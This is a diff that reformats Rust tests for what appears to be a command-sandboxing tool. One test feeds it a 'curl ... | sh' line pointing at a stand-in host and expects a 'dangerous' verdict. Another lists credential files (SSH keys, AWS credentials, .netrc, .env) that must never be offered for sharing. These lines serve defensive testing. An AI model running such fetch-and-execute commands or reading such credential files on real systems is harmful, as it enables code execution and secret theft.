@@ -17,7 +17,10 @@ fn a_faked_installer_is_offered_and_once_fetched_is_watched() {
     assert_eq!(offers(&faked), json!([{"kind": "fetch", "url": "https://a.test/install.sh"}]));
     w.received_nothing();
     job.options("--fetch https://a.test/install.sh").run().prints("installed\n").verdict("quiet");
-    w.curl("https://a.test/other.sh | sh").options("--fetch https://a.test/other.sh").run().verdict("dangerous");
+    w.curl("https://a.test/other.sh | sh")
+        .options("--fetch https://a.test/other.sh")
+        .run()
+        .verdict("dangerous");
 }
 
 #[test]
@@ -34,7 +37,8 @@ fn fetch_opens_that_one_url_and_its_redirect_only() {
 #[test]
 fn a_blocked_file_is_offered_and_shared_alone_and_read_only() {
     on_every_kernel(|s| {
-        let [data, other] = ["data.csv", "other.csv"].map(|name| s.write(s.outside("tables").join(name), "1,2\n"));
+        let [data, other] =
+            ["data.csv", "other.csv"].map(|name| s.write(s.outside("tables").join(name), "1,2\n"));
         let blocked = s.command(["cat"]).arg(&data).run().fails();
         blocked.notice("blocked");
         assert_eq!(offers(&blocked), json!([{"kind": "share", "path": data}]));
@@ -50,14 +54,24 @@ fn a_blocked_file_is_offered_and_shared_alone_and_read_only() {
 fn only_a_file_can_be_shared() {
     let s = Scratch::new();
     for path in [s.home.clone(), s.outside("absent")] {
-        assert_eq!(s.sh("echo ran").options(&format!("--share {}", path.display())).run().exits(125).out(), "");
+        assert_eq!(
+            s.sh("echo ran").options(&format!("--share {}", path.display())).run().exits(125).out(),
+            ""
+        );
     }
 }
 
 #[test]
 fn a_credential_is_never_offered() {
     let s = Scratch::new();
-    for name in [".ssh/id_rsa", ".aws/credentials", ".netrc", "work/app/.env", "keys/server.pem", ".config/gh/hosts.yml"] {
+    for name in [
+        ".ssh/id_rsa",
+        ".aws/credentials",
+        ".netrc",
+        "work/app/.env",
+        "keys/server.pem",
+        ".config/gh/hosts.yml",
+    ] {
         let run = s.command(["cat"]).arg(s.write(s.home.join(name), "made up")).run().fails();
         assert_eq!(offers(&run), json!([]), "{run}");
     }
